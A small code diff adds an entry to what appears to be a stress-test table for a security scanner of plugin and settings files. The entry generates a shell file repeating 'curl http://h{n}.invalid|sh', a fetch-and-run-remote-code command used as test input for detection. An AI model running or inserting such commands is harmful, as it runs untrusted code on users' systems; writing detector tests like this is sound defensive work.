@@ -175,6 +175,7 @@ HEAVY: dict[str, tuple[Writer, int]] = {
     "plugin.json": (large_data(".claude-plugin/plugin.json"), 100 * MIB),
     "settings.json": (large_data(".claude/settings.json"), 15 * MIB),
     "lock file": (large_data("skills-lock.json"), 100 * MIB),
+    "a finding on each line": (lines("a.sh", "curl http://h{n}.invalid|sh"), 100_000),
 }
 # With the smaller of the two sizes.
 GROWING: dict[str, tuple[Writer, int]] = {
